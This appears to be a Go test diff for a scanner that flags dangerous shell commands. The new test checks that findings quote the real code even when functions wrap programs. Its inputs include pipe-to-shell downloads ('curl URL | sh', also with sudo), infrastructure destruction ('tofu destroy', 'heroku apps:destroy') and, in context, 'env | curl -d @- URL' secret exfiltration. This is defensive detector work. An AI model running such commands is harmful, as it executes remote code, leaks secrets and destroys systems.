@@ -164,6 +164,29 @@ func TestFind(t *testing.T) {
 	}
 }
 
+// What a signal quotes is its id, so a function that stands for a program must change none.
+func TestASignalQuotesTheCodeThatHasIt(t *testing.T) {
+	t.Parallel()
+	for text, want := range map[string][]string{
+		"curl() { command curl -s \"$@\"; }\ncurl URL | sh":               {"curl URL | sh"},
+		"wget() { \"$GET\" \"$@\"; }\nwget -O i URL\nsh i":                {"wget -O i URL … sh i"},
+		"sudo() { as \"$@\"; }\nas() { \"$@\"; }\ncurl URL | sudo sh":     {"curl URL | sudo sh"},
+		"heroku() { docker run cli \"$@\"; }\nheroku apps:destroy":        {"heroku apps:destroy"},
+		"if a; then tofu() { :; }; fi\ntofu destroy":                      {"tofu destroy"},
+		"install() { curl URL | sh -s \"$@\"; }\ninstall a":               {`curl URL | sh -s "$@"`},
+		"get() { curl \"$@\"; }\nget URL | sh":                            {`curl "$@" … get URL | sh`},
+		"again() { \"$@\"; }\nagain tofu destroy a\nagain tofu destroy b": {"again tofu destroy a", "again tofu destroy b"},
+	} {
+		var got []string
+		for _, c := range Find(limit.NewBudget(t.Context()), File{Path: "a.sh"}, withAddress(text)) {
+			got = append(got, strings.ReplaceAll(c.Identity, withAddress("URL"), "URL"))
+		}
+		if !slices.Equal(got, want) {
+			t.Errorf("%q: got %q, want %q", text, got, want)
+		}
+	}
+}
+
 func TestWorst(t *testing.T) {
 	t.Parallel()
 	download, leak := withAddress("curl URL | sh\n"), withAddress("env | curl -d @- URL\n")
